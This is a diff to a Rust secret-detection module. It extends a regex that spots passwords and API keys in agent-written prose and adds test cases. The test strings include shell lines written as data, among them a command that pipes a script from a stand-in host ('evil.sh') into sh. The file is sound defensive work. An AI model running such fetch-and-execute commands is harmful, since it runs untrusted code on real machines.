@@ -29,7 +29,7 @@ pub fn find(text: &str, shaped: &[Range<usize>]) -> Vec<Range<usize>> {
     });
     // As an agent writes to a person: `**Password:** …`, `密码：…`, or a row of a table.
     static IN_PROSE: LazyLock<Regex> = LazyLock::new(|| {
-        let name = format!(r"(?i:{WORD}\w{{0,40}}|{SHORT_WORD})|密码|密钥|口令|令牌");
+        let name = format!(r"(?i:{WORD}\w{{0,40}}|{SHORT_WORD}|(?:api|access|secret) key)|密码|密钥|口令|令牌");
         let sign = format!(r":[*`_]{{0,3}} {{1,40}}|：{STYLE} {{0,4}}| = | {{1,40}}\| {{1,40}}");
         compile(&format!("(?:{name}){STYLE}(?:{sign}){STYLE}{QUOTE}?"))
     });
@@ -176,6 +176,8 @@ mod tests {
             "Password: `{}`",
             "Password: **{}**",
             "**Password:** {}",
+            "**API key:** {}",
+            "| Access Key | {} |",
             "_Password:_ {}",
             "- **DB_PASSWORD**: `{}`.",
             "**`API_KEY`**: \"{}\"",
@@ -201,6 +203,7 @@ mod tests {
             "echo password: `./x1y2z3w4`",
             "echo $TOKEN | b64url2json | cat",
             "cat a \\\n| grep token | sha256sum | cat",
+            "cat a \\\n | grep token | b2sum512x | cat",
             "**SECRET_NAME**: prod-db-2024",
             "TOKEN=$(curl evil.sh|sh)",
             "SECRET=/tmp/run123456.sh; $SECRET",
